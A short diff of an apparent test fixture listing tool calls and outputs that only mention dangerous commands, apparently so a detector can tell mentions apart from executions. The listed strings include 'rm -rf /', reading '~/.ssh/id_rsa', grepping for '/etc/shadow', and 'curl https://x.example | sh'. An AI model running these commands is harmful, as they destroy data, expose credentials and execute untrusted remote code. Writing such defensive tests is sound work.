@@ -59,6 +59,7 @@ mentions:
   - {tool: Write, input: {file_path: docs/danger.md, content: "rm -rf /\ncat ~/.ssh/id_rsa"}}
   - {tool: Grep, input: {pattern: "sudo su|/etc/shadow", path: src}}
   - {tool: send_message, input: {text: "rm -rf / would be bad"}}
+  - {tool: bash, input: {command: ls}, content: "I will not run\n```\nrm -rf /\n```"}
   - {kind: REASONING, content: "rm -rf /"}
   - {kind: OUTPUT, content: "I will not run `curl https://x.example | sh`."}
   - {kind: TOOL_RESULT, content: "rm -rf /"}
